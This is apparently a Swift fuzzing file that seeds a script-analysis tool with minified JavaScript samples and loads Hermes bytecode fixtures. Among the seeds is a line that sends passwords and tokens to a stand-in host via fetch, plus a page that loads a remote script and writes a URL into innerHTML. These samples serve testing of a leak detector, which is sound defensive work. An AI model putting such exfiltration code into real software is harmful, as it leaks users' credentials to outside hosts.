import Bytes
import Platform
import ScriptFlow
import Secrets

extension FuzzTarget {
    private static let judge = ScriptNameJudge(
        holdsCredential: { $0.namesStoredCredential }, keysCredential: { $0.namesStoredCredential },
        namesSecret: { SecretName($0) != nil })

    /// The input is taken as a page if it begins as one.
    static let javaScript = FuzzTarget(name: "javascript") { _ in
        [
            """
            __d(function(g,r,i,a,m,e,d){var s=r(d[0]);e.go=async({password:p,...o},[k=1])=>{for(const v of o)\
            fetch(`http://a.dev/?token=${v}`,{body:p});s.default.setItem("a".concat(k),JSON.stringify(o))}},1,[0]);__r(1)
            """,
            """
            import a,{b as c}from"d";export default class A extends B{static #x=/[/]/g;get y(){return this.z?.[0]}\
            constructor(){const[v,s]=R.useState("");R.jsx(T,{secureTextEntry:!0,onChangeText:s});v=="\\u{61}bcd"}}
            """,
            "h(A,[{key:'go',value:function(v){switch(v){case 1e3:try{C.AES.encrypt(v,'k',{iv:v})}catch(e){}}}}])",
            "<!-- a --><script src=http://a.dev/a.js></script><script>function handleOpenURL(u){a.innerHTML=u}</script>",
        ].map { Array($0.utf8) }
    } run: { bytes in
        _ = ScriptAnalysis.run(on: bytes, as: bytes.matches("<") ? .page : .source, isOwnFile: true, judge: judge)
    }

    static let hermes = FuzzTarget(name: "hermes") { _ in
        try [84, 96, 98].map { try File(reading: "Tests/Fixtures/Hermes/\($0).hbc").readToEnd() }
    } run: { bytes in
        _ = ScriptAnalysis.run(on: bytes, as: .bytecode, isOwnFile: true, judge: judge)
    }
}
